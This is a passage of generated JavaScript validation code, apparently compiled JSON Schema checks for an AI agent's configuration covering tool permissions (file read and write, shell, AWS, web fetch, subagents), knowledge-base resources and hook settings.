"array"},schema:schema13.properties.deniedPaths.type,parentSchema:schema13.properties.deniedPaths,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.fallbackAction !== undefined){let data4 = data.fallbackAction;if(!((data4 === "interactive") || (data4 === "deny"))){const err6 = {instancePath:instancePath+"/fallbackAction",schemaPath:"#/properties/fallbackAction/enum",keyword:"enum",params:{allowedValues: schema13.properties.fallbackAction.enum},schema:schema13.properties.fallbackAction.enum,parentSchema:schema13.properties.fallbackAction,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}validate37.errors = vErrors;return errors === 0;}const schema14 = {"type":["object","null"],"properties":{"allowedCommands":{"type":"array","items":{"type":"string"}},"deniedCommands":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":false},"denyByDefault":{"type":"boolean","default":false}},"additionalProperties":false};function validate41(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema14.type},schema:schema14.type,parentSchema:schema14,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((((key0 === "allowedCommands") || (key0 === "deniedCommands")) || (key0 === "autoAllowReadonly")) || (key0 === "denyByDefault"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema14,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedCommands !== undefined){let data0 = data.allowedCommands;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedCommands/" + i0,schemaPath:"#/properties/allowedCommands/items/type",keyword:"type",params:{type: "string"},schema:schema14.properties.allowedCommands.items.type,parentSchema:schema14.properties.allowedCommands.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedCommands",schemaPath:"#/properties/allowedCommands/type",keyword:"type",params:{type: "array"},schema:schema14.properties.allowedCommands.type,parentSchema:schema14.properties.allowedCommands,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedCommands !== undefined){let data2 = data.deniedCommands;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedCommands/" + i1,schemaPath:"#/properties/deniedCommands/items/type",keyword:"type",params:{type: "string"},schema:schema14.properties.deniedCommands.items.type,parentSchema:schema14.properties.deniedCommands.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedCommands",schemaPath:"#/properties/deniedCommands/type",keyword:"type",params:{type: "array"},schema:schema14.properties.deniedCommands.type,parentSchema:schema14.properties.deniedCommands,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.autoAllowReadonly !== undefined){let data4 = data.autoAllowReadonly;if(typeof data4 !== "boolean"){const err6 = {instancePath:instancePath+"/autoAllowReadonly",schemaPath:"#/properties/autoAllowReadonly/type",keyword:"type",params:{type: "boolean"},schema:schema14.properties.autoAllowReadonly.type,parentSchema:schema14.properties.autoAllowReadonly,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.denyByDefault !== undefined){let data5 = data.denyByDefault;if(typeof data5 !== "boolean"){const err7 = {instancePath:instancePath+"/denyByDefault",schemaPath:"#/properties/denyByDefault/type",keyword:"type",params:{type: "boolean"},schema:schema14.properties.denyByDefault.type,parentSchema:schema14.properties.denyByDefault,data:data5};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}validate41.errors = vErrors;return errors === 0;}const schema15 = {"type":["object","null"],"properties":{"allowedServices":{"type":"array","items":{"type":"string"}},"deniedServices":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":true}},"additionalProperties":false};function validate47(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema15.type},schema:schema15.type,parentSchema:schema15,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((key0 === "allowedServices") || (key0 === "deniedServices")) || (key0 === "autoAllowReadonly"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema15,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedServices !== undefined){let data0 = data.allowedServices;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedServices/" + i0,schemaPath:"#/properties/allowedServices/items/type",keyword:"type",params:{type: "string"},schema:schema15.properties.allowedServices.items.type,parentSchema:schema15.properties.allowedServices.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedServices",schemaPath:"#/properties/allowedServices/type",keyword:"type",params:{type: "array"},schema:schema15.properties.allowedServices.type,parentSchema:schema15.properties.allowedServices,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedServices !== undefined){let data2 = data.deniedServices;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedServices/" + i1,schemaPath:"#/properties/deniedServices/items/type",keyword:"type",params:{type: "string"},schema:schema15.properties.deniedServices.items.type,parentSchema:schema15.properties.deniedServices.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedServices",schemaPath:"#/properties/deniedServices/type",keyword:"type",params:{type: "array"},schema:schema15.properties.deniedServices.type,parentSchema:schema15.properties.deniedServices,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.autoAllowReadonly !== undefined){let data4 = data.autoAllowReadonly;if(typeof data4 !== "boolean"){const err6 = {instancePath:instancePath+"/autoAllowReadonly",schemaPath:"#/properties/autoAllowReadonly/type",keyword:"type",params:{type: "boolean"},schema:schema15.properties.autoAllowReadonly.type,parentSchema:schema15.properties.autoAllowReadonly,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}validate47.errors = vErrors;return errors === 0;}const schema16 = {"type":["object","null"],"properties":{"trusted":{"type":"array","items":{"type":"string"}},"blocked":{"type":"array","items":{"type":"string"}}},"additionalProperties":false};function validate51(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema16.type},schema:schema16.type,parentSchema:schema16,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((key0 === "trusted") || (key0 === "blocked"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema16,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.trusted !== undefined){let data0 = data.trusted;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/trusted/" + i0,schemaPath:"#/properties/trusted/items/type",keyword:"type",params:{type: "string"},schema:schema16.properties.trusted.items.type,parentSchema:schema16.properties.trusted.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/trusted",schemaPath:"#/properties/trusted/type",keyword:"type",params:{type: "array"},schema:schema16.properties.trusted.type,parentSchema:schema16.properties.trusted,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.blocked !== undefined){let data2 = data.blocked;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/blocked/" + i1,schemaPath:"#/properties/blocked/items/type",keyword:"type",params:{type: "string"},schema:schema16.properties.blocked.items.type,parentSchema:schema16.properties.blocked.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/blocked",schemaPath:"#/properties/blocked/type",keyword:"type",params:{type: "array"},schema:schema16.properties.blocked.type,parentSchema:schema16.properties.blocked,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}validate51.errors = vErrors;return errors === 0;}const schema17 = {"type":["object","null"],"properties":{"availableAgents":{"type":"array","items":{"type":"string"}},"trustedAgents":{"type":"array","items":{"type":"string"}}},"additionalProperties":false};function validate54(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema17.type},schema:schema17.type,parentSchema:schema17,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((key0 === "availableAgents") || (key0 === "trustedAgents"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema17,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.availableAgents !== undefined){let data0 = data.availableAgents;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/availableAgents/" + i0,schemaPath:"#/properties/availableAgents/items/type",keyword:"type",params:{type: "string"},schema:schema17.properties.availableAgents.items.type,parentSchema:schema17.properties.availableAgents.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/availableAgents",schemaPath:"#/properties/availableAgents/type",keyword:"type",params:{type: "array"},schema:schema17.properties.availableAgents.type,parentSchema:schema17.properties.availableAgents,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.trustedAgents !== undefined){let data2 = data.trustedAgents;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/trustedAgents/" + i1,schemaPath:"#/properties/trustedAgents/items/type",keyword:"type",params:{type: "string"},schema:schema17.properties.trustedAgents.items.type,parentSchema:schema17.properties.trustedAgents.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/trustedAgents",schemaPath:"#/properties/trustedAgents/type",keyword:"type",params:{type: "array"},schema:schema17.properties.trustedAgents.type,parentSchema:schema17.properties.trustedAgents,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}validate54.errors = vErrors;return errors === 0;}function validate30(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema11.type},schema:schema11.type,parentSchema:schema11,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((func2.call(schema11.properties, key0)) || (pattern0.test(key0)))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema11,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.read !== undefined){if(!(validate31(data.read, {instancePath:instancePath+"/read",parentData:data,parentDataProperty:"read",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.fsRead !== undefined){if(!(validate31(data.fsRead, {instancePath:instancePath+"/fsRead",parentData:data,parentDataProperty:"fsRead",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.fs_read !== undefined){if(!(validate31(data.fs_read, {instancePath:instancePath+"/fs_read",parentData:data,parentDataProperty:"fs_read",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.grep !== undefined){if(!(validate31(data.grep, {instancePath:instancePath+"/grep",parentData:data,parentDataProperty:"grep",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.glob !== undefined){if(!(validate31(data.glob, {instancePath:instancePath+"/glob",parentData:data,parentDataProperty:"glob",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.write !== undefined){if(!(validate37(data.write, {instancePath:instancePath+"/write",parentData:data,parentDataProperty:"write",rootData}))){vErrors = vErrors === null ? validate37.errors : vErrors.concat(validate37.errors);errors = vErrors.length;}}if(data.fsWrite !== undefined){if(!(validate37(data.fsWrite, {instancePath:instancePath+"/fsWrite",parentData:data,parentDataProperty:"fsWrite",rootData}))){vErrors = vErrors === null ? validate37.errors : vErrors.concat(validate37.errors);errors = vErrors.length;}}if(data.fs_write !== undefined){if(!(validate37(data.fs_write, {instancePath:instancePath+"/fs_write",parentData:data,parentDataProperty:"fs_write",rootData}))){vErrors = vErrors === null ? validate37.errors : vErrors.concat(validate37.errors);errors = vErrors.length;}}if(data.shell !== undefined){if(!(validate41(data.shell, {instancePath:instancePath+"/shell",parentData:data,parentDataProperty:"shell",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.execute_bash !== undefined){if(!(validate41(data.execute_bash, {instancePath:instancePath+"/execute_bash",parentData:data,parentDataProperty:"execute_bash",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.executeBash !== undefined){if(!(validate41(data.executeBash, {instancePath:instancePath+"/executeBash",parentData:data,parentDataProperty:"executeBash",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.executeCmd !== undefined){if(!(validate41(data.executeCmd, {instancePath:instancePath+"/executeCmd",parentData:data,parentDataProperty:"executeCmd",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.execute_cmd !== undefined){if(!(validate41(data.execute_cmd, {instancePath:instancePath+"/execute_cmd",parentData:data,parentDataProperty:"execute_cmd",rootData}))){vErrors = vErrors === null ? validate41.errors : vErrors.concat(validate41.errors);errors = vErrors.length;}}if(data.use_aws !== undefined){if(!(validate47(data.use_aws, {instancePath:instancePath+"/use_aws",parentData:data,parentDataProperty:"use_aws",rootData}))){vErrors = vErrors === null ? validate47.errors : vErrors.concat(validate47.errors);errors = vErrors.length;}}if(data.useAws !== undefined){if(!(validate47(data.useAws, {instancePath:instancePath+"/useAws",parentData:data,parentDataProperty:"useAws",rootData}))){vErrors = vErrors === null ? validate47.errors : vErrors.concat(validate47.errors);errors = vErrors.length;}}if(data.aws !== undefined){if(!(validate47(data.aws, {instancePath:instancePath+"/aws",parentData:data,parentDataProperty:"aws",rootData}))){vErrors = vErrors === null ? validate47.errors : vErrors.concat(validate47.errors);errors = vErrors.length;}}if(data.web_fetch !== undefined){if(!(validate51(data.web_fetch, {instancePath:instancePath+"/web_fetch",parentData:data,parentDataProperty:"web_fetch",rootData}))){vErrors = vErrors === null ? validate51.errors : vErrors.concat(validate51.errors);errors = vErrors.length;}}if(data.webFetch !== undefined){if(!(validate51(data.webFetch, {instancePath:instancePath+"/webFetch",parentData:data,parentDataProperty:"webFetch",rootData}))){vErrors = vErrors === null ? validate51.errors : vErrors.concat(validate51.errors);errors = vErrors.length;}}if(data.crew !== undefined){if(!(validate54(data.crew, {instancePath:instancePath+"/crew",parentData:data,parentDataProperty:"crew",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.agent_crew !== undefined){if(!(validate54(data.agent_crew, {instancePath:instancePath+"/agent_crew",parentData:data,parentDataProperty:"agent_crew",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.agentCrew !== undefined){if(!(validate54(data.agentCrew, {instancePath:instancePath+"/agentCrew",parentData:data,parentDataProperty:"agentCrew",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.subagent !== undefined){if(!(validate54(data.subagent, {instancePath:instancePath+"/subagent",parentData:data,parentDataProperty:"subagent",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}if(data.use_subagent !== undefined){if(!(validate54(data.use_subagent, {instancePath:instancePath+"/use_subagent",parentData:data,parentDataProperty:"use_subagent",rootData}))){vErrors = vErrors === null ? validate54.errors : vErrors.concat(validate54.errors);errors = vErrors.length;}}}validate30.errors = vErrors;return errors === 0;}const schema18 = {"type":"array","items":{"type":["string","object"],"pattern":"^(file|skill)://","errorMessage":"Write `file://path`, `skill://path` or a `knowledgeBase` object.","required":["type","source"],"properties":{"type":{"const":"knowledgeBase"},"source":{"type":"string"},"name":{},"description":{},"indexType":{"enum":["fast","best"]},"include":{"type":"array","items":{"type":"string"}},"exclude":{"type":"array","items":{"type":"string"}},"autoUpdate":{"type":"boolean"}},"additionalProperties":false}};const pattern1 = new RegExp("^(file|skill)://", "u");function validate61(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if((typeof data0 !== "string") && (!(data0 && typeof data0 == "object" && !Array.isArray(data0)))){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: schema18.items.type},schema:schema18.items.type,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(typeof data0 === "string"){if(!pattern1.test(data0)){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/pattern",keyword:"pattern",params:{pattern: "^(file|skill)://"},schema:"^(file|skill)://",parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data0 && typeof data0 == "object" && !Array.isArray(data0)){if(data0.type === undefined){const err2 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "type"},schema:schema18.items.required,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}if(data0.source === undefined){const err3 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "source"},schema:schema18.items.required,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}for(const key0 in data0){if(!((((((((key0 === "type") || (key0 === "source")) || (key0 === "name")) || (key0 === "description")) || (key0 === "indexType")) || (key0 === "include")) || (key0 === "exclude")) || (key0 === "autoUpdate"))){const err4 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data0.type !== undefined){let data1 = data0.type;if("knowledgeBase" !== data1){const err5 = {instancePath:instancePath+"/" + i0+"/type",schemaPath:"#/items/properties/type/const",keyword:"const",params:{allowedValue: "knowledgeBase"},schema:"knowledgeBase",parentSchema:schema18.items.properties.type,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data0.source !== undefined){let data2 = data0.source;if(typeof data2 !== "string"){const err6 = {instancePath:instancePath+"/" + i0+"/source",schemaPath:"#/items/properties/source/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.source.type,parentSchema:schema18.items.properties.source,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data0.indexType !== undefined){let data3 = data0.indexType;if(!((data3 === "fast") || (data3 === "best"))){const err7 = {instancePath:instancePath+"/" + i0+"/indexType",schemaPath:"#/items/properties/indexType/enum",keyword:"enum",params:{allowedValues: schema18.items.properties.indexType.enum},schema:schema18.items.properties.indexType.enum,parentSchema:schema18.items.properties.indexType,data:data3};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data0.include !== undefined){let data4 = data0.include;if(Array.isArray(data4)){const len1 = data4.length;for(let i1=0; i1<len1; i1++){let data5 = data4[i1];if(typeof data5 !== "string"){const err8 = {instancePath:instancePath+"/" + i0+"/include/" + i1,schemaPath:"#/items/properties/include/items/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.include.items.type,parentSchema:schema18.items.properties.include.items,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}}else {const err9 = {instancePath:instancePath+"/" + i0+"/include",schemaPath:"#/items/properties/include/type",keyword:"type",params:{type: "array"},schema:schema18.items.properties.include.type,parentSchema:schema18.items.properties.include,data:data4};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data0.exclude !== undefined){let data6 = data0.exclude;if(Array.isArray(data6)){const len2 = data6.length;for(let i2=0; i2<len2; i2++){let data7 = data6[i2];if(typeof data7 !== "string"){const err10 = {instancePath:instancePath+"/" + i0+"/exclude/" + i2,schemaPath:"#/items/properties/exclude/items/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.exclude.items.type,parentSchema:schema18.items.properties.exclude.items,data:data7};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/" + i0+"/exclude",schemaPath:"#/items/properties/exclude/type",keyword:"type",params:{type: "array"},schema:schema18.items.properties.exclude.type,parentSchema:schema18.items.properties.exclude,data:data6};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data0.autoUpdate !== undefined){let data8 = data0.autoUpdate;if(typeof data8 !== "boolean"){const err12 = {instancePath:instancePath+"/" + i0+"/autoUpdate",schemaPath:"#/items/properties/autoUpdate/type",keyword:"type",params:{type: "boolean"},schema:schema18.items.properties.autoUpdate.type,parentSchema:schema18.items.properties.autoUpdate,data:data8};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}}}}else {const err13 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema18.type,parentSchema:schema18,data};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}validate61.errors = vErrors;return errors === 0;}const schema19 = {"type":"array","items":{"type":"object","required":["command"],"properties":{"command":{"type":"string"},"matcher":{"type":["string","null"]},"timeout_ms":{"type":"integer","minimum":0,"default":10000},"max_output_size":{"type":"integer","minimum":0,"default":10240},"cache_ttl_seconds":{"type":"integer","minimum":0,"default":0},"description":{}},"additionalProperties":false}};function validate63(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(data0 && typeof data0 == "object" && !Array.isArray(data0)){if(data0.command === undefined){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "command"},schema:schema19.items.required,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data0){if(!((((((key0 === "command") || (key0 === "matcher")) || (key0 === "timeout_ms")) || (key0 === "max_output_size")) || (key0 === "cache_ttl_seconds")) || (key0 === "description"))){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data0.command !== undefined){let data1 = data0.command;if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/" + i0+"/command",schemaPath:"#/items/properties/command/type",keyword:"type",params:{type: "string"},schema:schema19.items.properties.command.type,parentSchema:schema19.items.properties.command,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data0.matcher !== undefined){let data2 = data0.matcher;if((typeof data2 !== "string") && (data2 !== null)){const err3 = {instancePath:instancePath+"/" + i0+"/matcher",schemaPath:"#/items/properties/matcher/type",keyword:"type",params:{type: schema19.items.properties.matcher.type},schema:schema19.items.properties.matcher.type,parentSchema:schema19.items.properties.matcher,data:data2};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data0.timeout_ms !== undefined){let data3 = data0.timeout_ms;if(!(((typeof data3 == "number") && (!(data3 % 1) && !isNaN(data3))) && (isFinite(data3)))){const err4 = {instancePath:instancePath+"/" + i0+"/timeout_ms",schemaPath:"#/items/properties/timeout_ms/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.timeout_ms.type,parentSchema:schema19.items.properties.timeout_ms,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}if((typeof data3 == "number") && (isFinite(data3))){if(data3 < 0 || isNaN(data3)){const err5 = {instancePath:instancePath+"/" + i0+"/timeout_ms",schemaPath:"#/items/properties/timeout_ms/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.timeout_ms,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}if(data0.max_output_size !== undefined){let data4 = data0.max_output_size;if(!(((typeof data4 == "number") && (!(data4 % 1) && !isNaN(data4))) && (isFinite(data4)))){const err6 = {instancePath:instancePath+"/" + i0+"/max_output_size",schemaPath:"#/items/properties/max_output_size/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.max_output_size.type,parentSchema:schema19.items.properties.max_output_size,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}if((typeof data4 == "number") && (isFinite(data4))){if(data4 < 0 || isNaN(data4)){const err7 = {instancePath:instancePath+"/" + i0+"/max_output_size",schemaPath:"#/items/properties/max_output_size/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.max_output_size,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}if(data0.cache_ttl_seconds !== undefined){let data5 = data0.cache_ttl_seconds;if(!(((typeof data5 == "number") && (!(data5 % 1) && !isNaN(data5))) && (isFinite(data5)))){const err8 = {instancePath:instancePath+"/" + i0+"/cache_ttl_seconds",schemaPath:"#/items/properties/cache_ttl_seconds/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.cache_ttl_seconds.type,parentSchema:schema19.items.properties.cache_ttl_seconds,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}if((typeof data5 == "number") && (isFinite(data5))){if(data5 < 0 || isNaN(data5)){const err9 = {instancePath:instancePath+"/" + i0+"/cache_ttl_seconds",schemaPath:"#/items/properties/cache_ttl_seconds/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.cache_ttl_seconds,data:data5};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}}else {const err10 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "object"},schema:schema19.items.type,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema19.type,parentSchema:schema19,data};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}validate63.errors = vErrors;return errors === 0;}function validate21(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.name === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "name"},schema:schema6.required,parentSchema:schema6,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data){if(!(func2.call(schema6.properties, key0))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema6,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.name !== undefined){let data0 = data.name;if(typeof data0 === "string"){if(data0.length < 1){const err2 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/minLength",keyword:"minLength",params:{limit: 1},schema:1,parentSchema:schema6.properties.name,data:data0};if(vErrors === null){vErrors = [err2];}else 